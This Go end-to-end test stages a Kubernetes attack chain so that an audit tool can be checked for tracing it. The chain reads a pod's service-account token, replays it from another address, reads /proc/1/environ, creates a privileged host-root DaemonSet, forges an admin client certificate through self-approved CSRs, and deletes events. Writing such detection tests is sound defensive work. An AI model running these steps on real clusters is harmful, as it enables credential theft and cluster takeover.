//go:build e2e

package e2e

import (
	"bytes"
	"compress/gzip"
	"crypto/rand"
	"crypto/x509"
	"crypto/x509/pkix"
	"encoding/base64"
	"encoding/pem"
	"errors"
	"fmt"
	"io"
	"net"
	"os"
	"regexp"
	"strings"
	"testing"

	metav1 "k8s.io/apimachinery/pkg/apis/meta/v1"
	clientcmdapi "k8s.io/client-go/tools/clientcmd/api"
	"k8s.io/client-go/util/keyutil"
)

// TestFromAFindingToTheStolenToken has a cluster of its own. hack/record-sample.sh keeps its records as the
// sample of "make run", without those of the admin who sets the scene.
func TestFromAFindingToTheStolenToken(t *testing.T) {
	const name = "store"
	cluster.credentials(t, "certificate", name)
	s := cluster.startAPIServer(t, name, "audit-webhook-certificate.kubeconfig")
	cluster.startControllers(t, s)
	// The flaw: the account that renews the team's certificates may approve its own requests.
	s.admin.act(t, "store", `{apiVersion: rbac.authorization.k8s.io/v1, kind: ClusterRole, metadata: {name: renewer}, rules: [
  {apiGroups: [certificates.k8s.io], resources: [certificatesigningrequests, certificatesigningrequests/approval, signers], verbs: [get, create, update, approve]}]}`)
	s.admin.act(t, "store", "create clusterrolebinding renewer --clusterrole=renewer --serviceaccount=store:ci")
	s.admin.act(t, "store", "create clusterrolebinding operators --clusterrole=cluster-admin --group=operators")
	stealToken(t, s, ordinaryWork(t, s))
	s.settle(t, name)

	story := []string{"--cluster=" + name, "--field-selector=user.username!=admin"}
	ask := func(args ...string) string { return cluster.Auditor.Kubectl(t, append([]string{"audits"}, args...)...) }
	record := ask(append([]string{"findings", "--limit=1", "-o=json"}, story...)...)
	trace := ask("trace", regexp.MustCompile(`"record": "(.*)"`).FindStringSubmatch(record)[1])
	t.Log(trace)
	wantTexts(t, trace, "Until then this user had used only another", "store:ci asked for that certificate", "store:ci approved", "bound to pod store/runner",
		"may have been taken when bob@example.com ran in pod store/runner: cat /var/run/secrets/kubernetes.io/serviceaccount/token (container app)", "from "+thiefAddress)

	if path := os.Getenv("RECORD_SAMPLE"); path != "" {
		var packed bytes.Buffer
		writer, _ := gzip.NewWriterLevel(&packed, gzip.BestCompression) // The level is valid.
		_, err := io.WriteString(writer, ask(append([]string{"search", "--limit=0", "-o=jsonl"}, story...)...))
		must(t, errors.Join(err, writer.Close(), os.WriteFile(path, packed.Bytes(), 0o644)))
	}
}

const thiefAddress = "127.0.0.66"

// stealToken has bob read a pod's token. From elsewhere it is then used to look around, to break out to the
// node, and to get a certificate in an admin's name.
func stealToken(t *testing.T, s *apiServer, victim string) {
	runner, err := s.admin.Kube.CoreV1().Pods("store").Get(t.Context(), "runner", metav1.GetOptions{})
	must(t, err)
	token, err := tokenFor(t.Context(), s.kubelet, runner)
	must(t, err)
	credentials := &clientcmdapi.AuthInfo{Token: token.Status.Token}
	pod := newUser(t, "runner", cluster.hostEndpoint(s), credentials)
	for _, path := range []string{"/api/v1/namespaces/store/configmaps/settings", "/apis/apps/v1/namespaces/store/deployments/checkout"} {
		pod.Get(t, path, "User-Agent", "runner/1.8")
	}
	s.certified(t, "bob@example.com", "developers").act(t, "store", "exec runner -- cat /var/run/secrets/kubernetes.io/serviceaccount/token")

	elsewhere := relayFrom(t, thiefAddress, s)
	thief := newUser(t, "thief", elsewhere, credentials)
	for _, resource := range []string{"secrets", "configmaps", "pods", "serviceaccounts", "services", "events", "persistentvolumeclaims"} {
		for _, place := range []string{"", "namespaces/default/", "namespaces/kube-system/"} {
			thief.Get(t, "/api/v1/"+place+resource, "User-Agent", "curl/8.14.1")
		}
	}
	thief.act(t, "store", "exec "+victim+" -- cat /proc/1/environ")
	thief.act(t, "store", workload("DaemonSet", "node-tuner", "containers: [{name: app, image: busybox, securityContext: {privileged: true}}], volumes: [{name: root, hostPath: {path: /}}]"))
	newUser(t, "forger", elsewhere, forgeCertificate(t, thief, "carol@example.com", "operators")).
		act(t, "store", "create clusterrolebinding metrics-sync --clusterrole=cluster-admin --serviceaccount=store:ci")
	eventually(t, "the binding", func() error {
		_, err := thief.TryKubectl("get", "nodes")
		return err
	})
	thief.act(t, "store", "get secrets -A")
	thief.act(t, "store", "delete --raw /api/v1/namespaces/store/events")
}

// forgeCertificate has a user ask for a certificate in another's name, and approve that.
func forgeCertificate(t *testing.T, u *user, name, group string) *clientcmdapi.AuthInfo {
	key := newKey(t)
	der, err := x509.CreateCertificateRequest(rand.Reader, &x509.CertificateRequest{Subject: pkix.Name{CommonName: name, Organization: []string{group}}}, key)
	must(t, err)
	u.act(t, "store", "{apiVersion: certificates.k8s.io/v1, kind: CertificateSigningRequest, metadata: {name: renewal}, spec: {signerName: kubernetes.io/kube-apiserver-client, "+
		"usages: [client auth], request: "+base64.StdEncoding.EncodeToString(pem.EncodeToMemory(&pem.Block{Type: "CERTIFICATE REQUEST", Bytes: der}))+"}}")
	u.act(t, "store", "certificate approve renewal")
	credentials := &clientcmdapi.AuthInfo{}
	eventually(t, "the certificate", func() (err error) {
		credentials.ClientCertificateData, err = base64.StdEncoding.DecodeString(u.Kubectl(t, "get", "csr/renewal", "-o=jsonpath={.status.certificate}"))
		if len(credentials.ClientCertificateData) == 0 {
			return fmt.Errorf("it is not signed yet (%w)", err)
		}
		return err
	})
	credentials.ClientKeyData, err = keyutil.MarshalPrivateKeyToPEM(key)
	must(t, err)
	return credentials
}

// relayFrom returns an endpoint whose connections reach a kube-apiserver from another address on loopback.
func relayFrom(t *testing.T, address string, s *apiServer) *clientcmdapi.Cluster {
	listener, err := net.Listen("tcp", "127.0.0.1:0")
	must(t, err)
	t.Cleanup(func() { _ = listener.Close() })
	dialer := net.Dialer{LocalAddr: &net.TCPAddr{IP: net.ParseIP(address)}}
	pipe := func(to, from net.Conn) {
		_, _ = io.Copy(to, from) // The client notices a broken connection.
		_ = to.Close()
	}
	go func() {
		for {
			client, err := listener.Accept()
			if err != nil {
				return
			}
			server, err := dialer.Dial("tcp", strings.TrimPrefix(s.url, "https://"))
			if err != nil {
				_ = client.Close()
				continue
			}
			go pipe(client, server)
			go pipe(server, client)
		}
	}()
	return &clientcmdapi.Cluster{Server: "https://" + listener.Addr().String(), CertificateAuthority: cluster.hostCA.certFile}
}
